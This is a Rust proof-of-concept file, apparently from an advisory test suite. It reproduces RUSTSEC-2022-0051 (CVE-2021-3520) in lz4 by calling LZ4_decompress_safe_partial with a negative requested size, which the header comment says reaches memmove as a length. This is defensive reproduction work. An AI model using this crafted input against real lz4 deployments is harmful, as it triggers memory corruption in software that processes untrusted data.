//! RUSTSEC-2022-0051 (CVE-2021-3520), in C: a negative output size reaches `memmove` as a length.

use std::ffi::c_int;
use std::mem::ManuallyDrop;

use lz4_sys as _;

unsafe extern "C" {
    // The crate bundles this function without declaring it.
    fn LZ4_decompress_safe_partial(
        source: *const u8,
        target: *mut u8,
        source_size: c_int,
        wanted: c_int,
        capacity: c_int,
    ) -> c_int;
}

fn main() {
    advisories::conclude_on_fault();
    advisories::attempt(64, |hostile| {
        // A token that announces eight literal bytes, and those bytes.
        let mut block = ManuallyDrop::new(Vec::with_capacity(64));
        block.extend(b"\x80literals");
        let mut output = vec![2u8; 64];
        // As read from a length field.
        let wanted = if hostile { -64 } else { 8 };
        // SAFETY: both buffers have the stated sizes, and the function promises to stay in them.
        unsafe { LZ4_decompress_safe_partial(block.as_ptr(), output.as_mut_ptr(), 9, wanted, 64) };
        output
    })
}
